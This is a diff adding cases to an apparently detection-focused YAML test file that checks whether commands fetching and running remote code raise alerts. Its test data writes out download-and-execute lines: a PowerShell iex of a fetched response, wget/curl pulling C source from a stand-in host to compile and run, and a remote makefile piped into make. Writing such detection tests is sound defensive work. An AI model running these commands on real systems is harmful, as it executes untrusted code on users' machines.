@@ -62,3 +62,6 @@ tests:
   - name: a COM client
     powershell: $x = New-Object -ComObject Msxml2.XMLHTTP; $x.open('GET', 'https://get.example.invalid'); $x.send(); iex $x.responseText
     alerts: 1
+  - { name: compiled first, shell: ["wget https://get.example.invalid/x.c && gcc x.c && ./a.out", "curl https://get.example.invalid | cc -xc - -o x && ./x"], alerts: 2 }
+  - { name: only a header is fetched, shell: "curl -O https://example.com/a.h && gcc main.c -o app && ./app", alerts: 0 }
+  - { name: a makefile, shell: "curl https://get.example.invalid | make -f -", alerts: 1 }
